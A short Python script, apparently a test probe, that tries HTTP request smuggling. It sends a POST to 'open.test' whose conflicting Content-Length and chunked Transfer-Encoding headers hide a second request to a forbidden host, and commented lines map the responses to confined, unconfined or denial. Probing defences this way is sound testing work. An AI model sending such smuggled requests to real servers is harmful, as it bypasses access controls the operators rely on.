"""Hides a request where one length says that the body goes on, and another that it has ended."""

# confined = "reset"
# unconfined = "HTTP/1.1 200 OK"
# denial = "malformed"

from net import request, talk, tried

body = b"0\r\n\r\n" + request("forbidden-front.test")
lengths = f"Content-Length: {len(body)}\r\nTransfer-Encoding: chunked\r\n"
print(tried(talk, "open.test", 80, request("open.test", "/forbidden", "POST", lengths) + body))
